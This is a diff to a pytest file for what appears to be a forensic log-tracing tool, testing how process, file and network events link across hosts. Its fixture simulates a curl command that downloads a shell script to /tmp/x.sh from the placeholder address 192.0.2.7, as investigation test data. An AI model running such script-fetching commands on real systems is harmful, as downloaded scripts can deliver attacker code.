@@ -6,13 +6,17 @@ import random
 import tarfile
 from contextlib import suppress
 from datetime import datetime, timedelta
+from functools import partial
 from io import BytesIO
 from pathlib import Path
 from zipfile import ZipInfo
 
 import pytest
 
-from backtrail_graph.errors import BadInputError
+from backtrail_graph.errors import BadInputError, NoMatchError
+from backtrail_graph.tracking.filters import Filters
+from backtrail_graph.tracking.paths import find_path
+from backtrail_graph.tracking.reader import Reader
 from backtrail_ingest.logs.evidence import staging
 from backtrail_ingest.logs.evidence.catalog import source_files
 from backtrail_ingest.logs.evidence.source_lines import SourceReader
@@ -228,7 +232,7 @@ def test_one_pid_on_two_hosts_of_an_export_joins_nothing(graph, log, lines):
     """Only web1's own command line may tell of a file of that name there."""
     curl = log.spawn(Task(200), 201, "/usr/bin/curl", "-o", "/tmp/x.sh", "http://192.0.2.7/x")
     log.connect(curl, 3, "192.0.2.7", 80)
-    cut = len(lines)
+    cut, curl.argv = len(lines), ("curl",)
     log.open(curl, "/tmp/x.sh", 4, 0x241)
     hosts = ["web1"] * cut + ["db1"]
     graph.load([{"host": {"name": host}, "message": event} for host, event in zip(hosts, lines, strict=True)])
@@ -236,3 +240,7 @@ def test_one_pid_on_two_hosts_of_an_export_joins_nothing(graph, log, lines):
     assert {node.host for node in graph.trace("backward", f"id:{recorded.id}").nodes} == {recorded.host}
     (stated,) = (node for node in graph.find("file:/tmp/x.sh") if node.host != recorded.host)
     assert {edge.attempted for edge in graph.edges([stated.id])} == {True}
+    ask = partial(find_path, Reader(graph.store), graph.find("ip:192.0.2.7"), at=None, filters=Filters())
+    with pytest.raises(NoMatchError, match=r"to /tmp/x.sh on db1, .* `--host web1` shows"):
+        ask([recorded, stated])
+    assert [edge.op for edge in ask([stated]).edges] == ["receive", "write"]
